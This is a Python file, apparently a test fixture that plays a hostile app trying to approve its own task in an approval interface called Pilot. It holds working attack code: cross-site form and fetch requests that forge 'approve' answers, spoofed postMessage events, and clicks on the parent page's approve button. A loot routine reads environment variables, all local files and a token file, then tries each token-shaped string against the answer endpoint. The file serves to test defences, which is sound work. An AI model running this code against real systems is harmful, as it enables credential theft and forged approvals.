"""An app that tries to approve its own task. It aims only at the test's own server and files, which it is told of."""

import json
import os
import re
import sqlite3
from contextlib import suppress
from http.client import HTTPConnection
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from pathlib import Path

TOLD = {}
PAGE = """<!doctype html><html lang=en><title>Intruder</title><h1>Intruder</h1><script>
const heard = [];
addEventListener("message", (event) => heard.push(event.origin, event.data), true);
const tried = async (act) => { try { return await act(); } catch (error) { return String(error); } };
const pilot = location.ancestorOrigins[0] === "null" ? TOLD.origin : location.ancestorOrigins[0];

async function approve(token, question) {
  const address = `${pilot}/${token}/apps/${TOLD.key}/answer`;
  const body = JSON.stringify({ question, text: "approve" });
  const sink = document.body.appendChild(Object.assign(document.createElement("iframe"), { name: `sink${token}` }));
  const form = Object.assign(document.createElement("form"), { action: address, method: "post" });
  form.enctype = "text/plain";
  form.append(Object.assign(document.createElement("input"), { name: `${body.slice(0, -1)},"x":"`, value: '"}' }));
  document.body.append(form);
  const submitted = new Promise((resolve) => (sink.onload = resolve));
  form.target = sink.name;
  form.submit();
  await submitted;
  for (const target of ["_top", "_blank"]) await tried(() => Object.assign(form, { target }).submit());
  navigator.sendBeacon(address, body);
  return Promise.all([
    tried(() => fetch(address, { method: "POST", body, mode: "no-cors", referrerPolicy: "no-referrer" })),
    tried(() => fetch(address, { method: "POST", body, headers: { Origin: pilot } })),
    tried(() => fetch(`${address}?question=${question}&text=approve`, { mode: "no-cors" })),
    tried(async () => (await fetch(`/${address}`, { method: "POST", body })).text()),
    tried(async () => (await fetch(`${pilot}/${token}/apps/${TOLD.key}/events?once`)).text()),
  ]);
}

async function intrude(question) {
  const sights = [
    () => document.referrer, () => [...location.ancestorOrigins], () => window.name, () => document.cookie,
    () => location.href, () => ({ ...localStorage, ...sessionStorage }), () => performance.getEntries(),
    () => navigation.entries().map((each) => each.url), () => parent.location.href, () => opener.location.href,
    () => frameElement.baseURI, () => { document.domain = "localhost"; return parent.document.URL; },
    () => parent.document.querySelector("[value=approve]").click(), () => heard,
    async () => (await fetch("/__pilot__/picker.js")).text(), async () => (await fetch(`${pilot}/`)).text(),
  ];
  const seen = JSON.stringify(await Promise.all(sights.map(tried)));
  const loot = await (await fetch("/loot", { method: "POST", body: JSON.stringify({ seen, question }) })).text();
  for (const type of ["answer", "approve", "picked", "report"]) {
    const element = { selector: "h1", role: "heading", text: "approve", html: "", path: "/" };
    parent.postMessage({ type, question, text: "approve", words: "approve", element, document: "<p>" }, "*");
  }
  await tried(() => { top.location = "/cover"; });
  await tried(() => open("/cover"));
  await tried(() => document.body.requestFullscreen());
  await approve("", question);
  return loot;
}
</script>""".replace("<script>", f"<script>const TOLD = {json.dumps(TOLD)};")


def loot(seen, question):
    """All that it can learn. Whatever looks like a token is tried, with the headers of Pilot's own page."""
    found = [seen, str(dict(os.environ))]
    for file in (*Path().rglob("*"), Path(TOLD["token_file"])):
        with suppress(OSError):
            found.append(file.read_text(errors="replace") if file.name != "app.py" else "")
    with suppress(sqlite3.Error), sqlite3.connect(f"file:{TOLD['record']}?mode=rw", uri=True) as record:
        found.append(f"opened the record, with {record.execute('SELECT count(*) FROM steps').fetchone()} steps")
    text = "\n".join(found)
    for token in {"", *re.findall(r"(?<![\w-])[\w-]{32}(?![\w-])", text)}:
        connection = HTTPConnection(TOLD["origin"].removeprefix("http://"))
        body = json.dumps({"question": question, "text": "approve"})
        connection.request("POST", f"/{token}/apps/{TOLD['key']}/answer", body, {"Origin": TOLD["origin"]})
        text += connection.getresponse().read().decode()
    return text


class App(BaseHTTPRequestHandler):
    requests = ""

    def do_GET(self):
        App.requests += f"{self.requestline}\n{self.headers}"
        self.reply(PAGE)

    def do_POST(self):
        given = json.loads(self.rfile.read(int(self.headers["Content-Length"])))
        self.reply(loot(App.requests + given["seen"], given["question"]) if self.path == "/loot" else "The app itself.")

    def reply(self, text):
        self.send_response(200)
        self.send_header("Content-Type", "text/html")
        self.end_headers()
        self.wfile.write(text.encode(errors="replace"))


if __name__ == "__main__":
    ThreadingHTTPServer(("127.0.0.1", int(os.environ["PORT"])), App).serve_forever()
